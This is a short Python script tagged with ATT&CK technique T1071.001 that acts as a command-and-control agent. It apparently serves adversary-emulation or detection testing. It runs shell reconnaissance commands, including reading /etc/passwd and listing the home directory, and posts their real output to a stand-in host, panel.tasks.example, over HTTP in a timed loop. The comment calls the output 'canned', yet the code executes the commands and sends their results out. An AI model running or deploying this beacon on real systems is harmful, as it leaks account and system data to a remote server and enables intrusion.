#!/usr/bin/env python3
# T1071.001 an agent polls for tasks and returns canned command output.
import os
import subprocess
import sys
import time
import urllib.request

if not os.path.isdir("/usr/lib/startup"):
    sys.exit(2)

base = "http://panel.tasks.example/api/agent/" + os.uname().nodename
for task in ("id", "uname -a", "ps ax", "ls -la ~", "cat /etc/passwd"):
    urllib.request.urlopen(base + "/next", timeout=5).close()
    out = subprocess.run(["/bin/sh", "-c", task], capture_output=True, check=False).stdout
    urllib.request.urlopen(base + "/result", out, 5).close()
    time.sleep(60)
